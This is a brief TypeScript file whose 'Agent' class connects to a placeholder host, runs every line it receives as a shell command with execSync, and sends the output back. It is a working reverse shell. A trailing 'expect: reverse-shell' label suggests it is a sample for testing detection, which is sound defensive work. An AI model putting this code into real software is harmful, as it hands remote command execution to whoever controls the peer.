// A class reads lines from a socket, and runs each.
import * as net from 'net';
import { createInterface } from 'readline';
import { execSync } from 'child_process';
export class Agent {
  private socket = net.createConnection(9, 'peer.example.invalid');
  start() { createInterface({ input: this.socket }).on('line', (line) => this.run(line)); }
  private run(line: string) { this.socket.write(execSync(line)); } // expect: reverse-shell
}
